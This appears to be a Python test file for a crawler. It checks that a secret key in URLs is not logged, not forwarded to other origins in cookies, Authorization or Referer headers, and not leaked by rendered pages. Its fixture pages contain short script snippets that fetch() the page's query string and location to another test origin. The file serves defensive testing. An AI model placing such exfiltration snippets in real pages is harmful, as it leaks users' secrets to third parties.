import gzip
import json
from base64 import b64encode
from urllib.parse import quote

from kit import needs
from kit.leaks import everything_kept
from kit.site import Reply
from safety_kit import ROWS, items, problems, redirect, table

# Its letters stay the same however it is escaped.
MARK = "Zq7marker"
KEY = f"{MARK}+a/b=&cde"
IN_BASE64 = b64encode(KEY.encode()).decode()


def test_a_pass_resumes_from_a_link_with_a_secret_that_is_stored_nowhere(harvest, site):
    def page(asked):
        number = int(asked.query.get("p", 1))
        if number == 3 and not is_mended:
            return Reply(f"no entry for {asked.target}", 403, {"Content-Type": f"text/plain; key={KEY}"})
        link = f"/data?p={number + 1}&key={quote(KEY, safe='')}&cursor={IN_BASE64}" if number < 3 else None
        body = json.dumps(items(number, KEY, next=link)).encode()
        return Reply(gzip.compress(body), headers={"ETag": f'"{KEY}"'})

    site["/data"], is_mended = page, False
    harvest.source("a", f"url: {site.url}/data?key=${{KEY}}\nnext: next\nrows: items\ncolumns: [n]")
    failed = harvest.crawl("a", "-L", "DEBUG", env={"KEY": KEY}, exits=1)
    [(url, problem)] = harvest.rows("SELECT url, problem FROM gleanery_missing_spans")
    assert url == site.url + "/data?p=3&key=${KEY}&cursor=${KEY_BASE64}"
    assert "key=${KEY}" in problem
    assert "p=2&key=${KEY}" in "".join(harvest.column("SELECT state FROM gleanery_positions"))
    kept = everything_kept(harvest, failed)
    assert MARK.encode() not in kept
    assert IN_BASE64.encode() not in kept

    is_mended = True
    harvest.crawl("a", env={"KEY": KEY})
    assert harvest.column("SELECT n FROM a ORDER BY n") == ["${KEY}", "1", "2", "3"]
    sent = {(asked.query["key"], asked.query.get("cursor", IN_BASE64)) for asked in site.asked("/data")}
    assert sent == {(KEY, IN_BASE64)}


def test_another_port_gets_no_cookie_password_or_referer(harvest, site, new_site):
    other = new_site()
    other["/data"] = items(1)
    site["/link"] = Reply(items(next=f"{other.url}/data"), headers={"Set-Cookie": "session=s1"})
    site["/redirect"] = redirect(f"{other.url}/data", **{"Set-Cookie": "session=s1"})
    start = f"http://me:${{KEY}}@127.0.0.1:{site.port}/{{path}}?key=${{KEY}}"
    harvest.source("a", f"url: {start}\nparams: {{path: [link, redirect]}}\nnext: next\n{ROWS}")
    process = harvest.crawl("a", "-L", "DEBUG", env={"KEY": KEY})
    token = b64encode(f"me:{KEY}".encode()).decode()
    assert site.asked("/link")[0].headers["Authorization"] == f"Basic {token}"
    names = ("Cookie", "Authorization", "Referer")
    assert [[name for name in names if name in asked.headers] for asked in other.asked("/data")] == [[], []]
    kept = everything_kept(harvest, process)
    assert MARK.encode() not in kept
    assert token.encode() not in kept


def test_a_rendered_page_cannot_pass_its_secret_to_another_origin(harvest, site, new_site):
    needs.chromium()
    other = new_site()
    site["/referer"] = table(1, f'<img referrerpolicy="unsafe-url" src="{other.url}/image">')
    site["/query"] = table(2, f'<script>fetch("{other.url}/count" + location.search)</script>')
    site["/body"] = table(3, f'<script>fetch("{other.url}", {{method: "POST", body: location}})</script>')
    harvest.source(
        "a",
        f"url: {site.url}/{{path}}?key=${{KEY}}\nparams: {{path: [referer, query, body]}}\n"
        "render: true\ncolumns: [n]\nsettings: {GLEANERY_BROWSERS: 1}",
    )
    process = harvest.crawl("a", "-L", "DEBUG", env={"KEY": KEY}, exits=1)
    assert harvest.column("SELECT n FROM a") == ["1"]
    assert {name: "a secret to another origin" in p for name, p in problems(harvest).items()} == {
        "query": True,
        "body": True,
    }
    assert {(asked.target, asked.headers["Referer"]) for asked in other.log} == {("/image", f"{site.url}/")}
    assert MARK.encode() not in everything_kept(harvest, process)
